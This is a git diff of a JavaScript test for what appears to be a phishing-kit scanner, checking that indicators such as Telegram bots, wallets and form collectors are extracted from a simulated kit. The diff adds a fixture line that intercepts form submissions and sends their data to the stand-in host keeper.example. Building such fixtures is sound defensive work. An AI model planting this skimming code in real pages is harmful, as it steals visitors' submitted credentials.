@@ -17,7 +17,8 @@ const { file, operator } = takedownsOf(stack);
 const SECRET = `AA${'Fake'.repeat(8)}x`;
 const ETHER = '0x52908400098527886e0f7030069857d2e4169ee7';
 const KIT_SCRIPT = `const bot = "7012345678:${SECRET.slice(0, 20)}" + "${SECRET.slice(20)}";
-  fetch("https://api.telegram.org/bot" + bot + "/getMe").catch(() => {});`;
+  fetch("https://api.telegram.org/bot" + bot + "/getMe").catch(() => {});
+  document.forms[0].onsubmit = (event) => fetch("https://keeper.example/" + "gate", { body: new FormData(event.target) });`;
 
 const search = (q, { headers } = {}, more = '') =>
   stack.json(`/api/search?q=${encodeURIComponent(q)}${more}`, { headers });
@@ -60,7 +61,12 @@ test('a scan leaves facts that follow its verdict, outlive its artifacts and hol
     expect.arrayContaining([
       ...['host kit.example', 'domain api.telegram.org', 'form collector.example', 'brand PayPal'],
       ...['bot telegram-7012345678', `wallet ${ETHER}`, 'phone +18005550100', 'asn AS64500'],
-      ...['country NL', `cert ${scan.domainInfo.sslInfo.sha256}`, `ip ${scan.domainInfo.ip[0]}`],
+      ...[
+        'form keeper.example',
+        'country NL',
+        `cert ${scan.domainInfo.sslInfo.sha256}`,
+        `ip ${scan.domainInfo.ip[0]}`,
+      ],
     ]),
   );
   expect(facts.find(({ note }) => note?.endsWith('/kit.js')).field).toBe('hash');
